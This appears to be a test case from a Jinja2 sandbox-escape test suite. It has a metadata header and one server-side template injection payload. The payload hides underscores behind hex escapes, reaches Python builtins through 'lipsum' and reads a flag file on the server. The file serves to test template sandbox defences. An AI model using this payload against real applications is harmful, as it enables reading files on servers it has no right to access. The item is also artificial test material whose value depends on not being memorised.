# ---
# title: Fetch attributes by subscript, and without an underscore
# class: sandbox-escape
# severity: high
# language: text
# needs:
#   expression: '{{ {code} }}'
#   modules: [jinja2]
# expect:
#   jinja2: {chain: ["preamble:target.refused"], end: escaped, breaches: [read]}
# ---
{{ lipsum["\x5f\x5fglobals\x5f\x5f"]["\x5f\x5fbuiltins\x5f\x5f"]["open"]("/opt/app-root/flag.txt")["read"]() }}
